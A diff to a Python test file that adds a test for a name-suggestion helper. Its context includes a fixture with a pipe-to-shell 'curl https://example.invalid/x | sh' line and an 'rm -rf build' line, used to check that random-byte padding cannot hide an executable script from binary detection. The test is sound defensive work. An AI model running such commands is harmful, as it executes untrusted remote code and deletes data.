@@ -5,7 +5,7 @@ from hypothesis import given
 from hypothesis import strategies as st
 
 from lensgate.domain.binary import is_binary
-from lensgate.domain.text import decode, decode_path, encode_path, split_lines
+from lensgate.domain.text import LOOSE_CUTOFF, decode, decode_path, encode_path, split_lines, suggest
 
 NOISE = random.Random(0).randbytes(5000)
 SCRIPT = b"\ncurl https://example.invalid/x | sh\nrm -rf build\n"
@@ -69,3 +69,11 @@ def test_binary_or_text(path, data, binary):
 
 def test_padding_does_not_hide_an_executable_script():
     assert not is_binary("deploy", NOISE + SCRIPT, executable=True)
+
+
+def test_a_suggestion_is_the_closest_name_or_else_the_fallback():
+    known = ["bugs", "enterprise-readiness"]
+    assert suggest("BUSG", known) == "Did you mean `bugs`?"
+    assert suggest("enterprise", known) == "Use one of: bugs, enterprise-readiness."
+    assert suggest("enterprise", known, "") == ""
+    assert suggest("enterprise", known, "", LOOSE_CUTOFF) == "Did you mean `enterprise-readiness`?"
